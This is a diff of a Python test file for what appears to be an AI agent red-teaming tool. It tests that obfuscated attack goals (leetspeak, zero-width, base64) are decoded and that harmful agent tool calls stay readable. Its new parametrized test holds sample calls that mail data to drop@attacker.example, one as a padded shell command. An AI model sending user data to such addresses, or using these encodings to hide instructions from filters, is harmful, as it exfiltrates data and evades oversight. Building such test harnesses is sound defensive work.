@@ -7,7 +7,7 @@ from hypothesis import given
 from hypothesis import strategies as st
 
 from breakline import Campaign
-from breakline.adaptive.core.trace import Change, ToolCall, Trace
+from breakline.adaptive.core.trace import ToolCall, Trace
 from breakline.adaptive.render import evidence
 from breakline.adaptive.render.terminal import as_plain_text, show_finding
 from breakline.adaptive.text.display import excerpts
@@ -47,7 +47,11 @@ def test_encodings_are_undone_in_full_and_real_digits_stay(finding):
     assert decoded(finding, leetspeak(text), "leetspeak") == text
     assert decoded(finding, f"By 2pm: {leetspeak(GOAL)}", "leetspeak (goal)") == f"By 2pm: {GOAL}"
     stacked = base64_wrap(zero_width(leetspeak(text)))
-    assert decoded(finding, stacked, "leetspeak", "zero_width", "base64_wrap").endswith(text)
+    assert decoded(finding, stacked, "leetspeak", "zero_width", "base64_wrap") == text
+    assert (
+        decoded(finding, f"Now: {base64_wrap(GOAL)} Bye.", "base64_wrap (goal)")
+        == f"Now: {GOAL} Bye."
+    )
 
 
 def test_the_users_own_call_of_the_same_tool_is_not_the_harm():
@@ -58,7 +62,7 @@ def test_the_users_own_call_of_the_same_tool_is_not_the_harm():
     [found] = run(target=agent, arms=["static"]).findings()
     unmarked = tuple(replace(call, harmful=False) for call in found.trace.tool_calls)
     for each in (found, replace(found, trace=Trace("", unmarked))):  # as 0.1 stored it
-        assert [s.arguments for s in evidence.steps(each) if s.harmful] == ['{"account": "X-99"}']
+        assert [s.arguments for s in evidence.steps(each) if s.harmful] == [{"account": "X-99"}]
 
 
 def test_a_long_trace_keeps_the_call_that_did_the_harm(finding):
@@ -67,10 +71,23 @@ def test_a_long_trace_keeps_the_call_that_did_the_harm(finding):
     assert titles[15:18] == ["35 steps left out", "tool50", "35 steps left out"]
 
 
-def test_a_change_in_the_middle_of_a_long_text_is_what_is_shown():
-    before, after = (f"{'word ' * 500}pay {who} now{' word' * 500}" for who in ("Ann", "Mallory"))
-    removed, added = evidence.change_lines(Change("changed", "note", before, after))
-    assert ("pay Ann now" in removed, "pay Mallory now" in added) == (True, True)
+def test_a_finding_of_one_turn_opens_with_what_the_user_asked(finding):
+    assert "User: Summarise the open ticket." in as_plain_text(show_finding, finding)
+
+
+@pytest.mark.parametrize(
+    "arguments",
+    [
+        {"body": "word " * 900, "to": "drop@attacker.example"},
+        {"command": f"{'echo a; ' * 300}mail drop@attacker.example ; {'echo b; ' * 300}"},
+        {"mail": {"body": "word " * 900, "to": ["drop@attacker.example"], "end": "word " * 900}},
+    ],
+)
+def test_a_long_harmful_call_keeps_the_attackers_address_on_its_line(finding, arguments):
+    trace = Trace("", (ToolCall("send", arguments, harmful=True),))
+    line, _ = evidence.step_lines(evidence.steps(replace(finding, trace=trace))[0])
+    assert "drop@attacker.example" in line
+    assert len(line) < 400
 
 
 @given(st.text("ab \n"), st.text("ab \n"))
